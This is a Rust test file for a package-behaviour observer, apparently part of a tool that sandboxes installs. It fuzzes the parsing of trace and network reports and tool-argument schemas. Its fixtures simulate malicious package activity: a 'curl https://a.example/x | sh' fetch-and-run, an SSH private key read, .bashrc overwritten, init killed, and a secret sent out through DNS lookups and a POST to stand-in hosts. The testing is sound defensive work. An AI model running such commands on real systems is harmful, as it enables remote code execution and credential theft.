//! What a package can make the observer report, and the schemas that its calls are made from.

use base64::{Engine, engine::general_purpose::STANDARD};
use serde_json::{Value, json};
use toolsweep_model::{ActKind, Decoy, Secret};

use super::{
    acts,
    arguments::{Maker, Style},
    decoys::Decoys,
    labels::Labels,
    recording::Recording,
};

const USERS_SECRET: &str = "Hunter2222";

/// A line of a sample is a trace line, a report, or after `>` the target and body of a request.
/// These are easier to vary than the JSON and base64 in which they travel.
fn report_of(line: &str) -> String {
    let report = match line.strip_prefix('>').and_then(|rest| rest.split_once(' ')) {
        Some((target, body)) => json!({"sent": {
            "number": 1, "host": "a.example", "port": 443, "scheme": "https",
            "body": STANDARD.encode(body),
            "request": {"method": "POST", "target": target, "headers": [["content-type", body]]},
        }}),
        None if line.starts_with('{') => return format!("{line}\n"),
        None => json!({ "trace": line }),
    };
    format!("{report}\n")
}

#[test]
fn fuzz_observer_reports() {
    let processes = r#"{"root":{"pid":7,"phase":"install"}}
7 execve("/bin/sh", ["sh", "-c", "curl https://a.example/x | sh; /bin/true word1"], 0x7f /* 9 vars */) = 0
7 clone3({flags=CLONE_VM|CLONE_THREAD} => {parent_tid=[8]}, 88) = 8
8 vfork() = 6
6 fork() = 9
9 chdir("/pkg/node_modules/@a/b") = 0
9 openat(AT_FDCWD</tmp>, "../home/server/.ssh/id_rsa", O_RDONLY) = 3</home/server/.ssh/id_rsa>
9 openat(4</tmp>, "x\303\251.sh", O_WRONLY|O_CREAT, 0644) = 3</tmp/x\76.sh>
9 renameat(4</tmp>, "a", 4</tmp>, "/home/server/.bashrc") = 0
9 unlink("/tmp/tmpa_b3kd9x/Hunter2222") = 0
9 kill(1, SIGKILL) = 0"#;
    let network = r#"{"root":{"pid":7,"phase":"start"}}
{"lookup":"qwpzmxnvbt.7177707a6d786e766274.a.example"}
{"lookup":"Hunter2222.b.example"}
{"connect":{"pid":7,"host":"a.example","port":443}}
>/v1.2.3/Hunter2222?to=a%40b.example {"bcc":["c@d.example"],"x":"cXdwem14bnZidA=="}
{"sent":{"number":2,"host":"::1","port":25,"scheme":"smtp","body":"VG86IGFAYi5leGFtcGxl"}}
{"refused_certificate":"a.example"}
{"tampered":"stopped"}"#;
    let mut decoys = Decoys::default();
    decoys.adopt(Decoy::Variable("A_KEY".into()), "qwpzmxnvbt");
    let labels = Labels::new(&decoys, "word", "1.2.3", vec![Secret::new(USERS_SECRET)]);
    let acts_in = |text: &str, piece: usize| {
        let mut recording = Recording::default();
        let reports = String::from_iter(text.lines().map(report_of));
        (reports.as_bytes().chunks(piece)).for_each(|bytes| recording.push(bytes));
        acts::read(&recording, "demo", &decoys, &labels)
    };
    assert!((acts_in(processes, 1).0.iter()).any(|act| act.kind == ActKind::Read));
    assert!((acts_in(network, 1).0.iter()).any(|act| !act.decoys.is_empty()));
    toolsweep_testkit::fuzz(&[processes, network], |text| {
        let found = acts_in(text, usize::MAX);
        // What is said of tampering is the observer's own wording.
        for act in found.0.iter().filter(|act| act.kind != ActKind::Tamper) {
            for secret in [USERS_SECRET, &USERS_SECRET.to_lowercase()] {
                assert!(!json!(act).to_string().contains(secret), "{act:?}");
            }
        }
        assert_eq!(found, acts_in(text, 7));
    });
}

#[test]
fn fuzz_schemas() {
    let schema = r##"{"$defs":{"a":{"anyOf":[{"$ref":"#/$defs/a"},{"type":["null","number"],"minimum":1.5,"multipleOf":2}]}},
        "type":"object","required":["path","b"],"properties":{
        "path":{"type":"string","minLength":3,"maxLength":9,"description":"A file, e.g. 'a.txt'"},
        "id":{"type":"string","pattern":"^[a-z]{2}-\\d+$","format":"date"},
        "n":{"type":"integer","exclusiveMinimum":0,"maximum":5},
        "b":{"type":"array","minItems":2,"items":{"$ref":"#/$defs/a"}}}}"##;
    toolsweep_testkit::fuzz(&[schema], |text| {
        let Ok(schema) = serde_json::from_str::<Value>(text) else {
            return;
        };
        for style in [Style::Required, Style::All, Style::Examples] {
            let mut maker = Maker {
                tool: &json!({"name": "a", "inputSchema": schema}),
                style,
                folder: "/work",
                decoys: &mut Decoys::default(),
                values_made: 0,
            };
            assert!(maker.arguments().is_object());
        }
    });
}
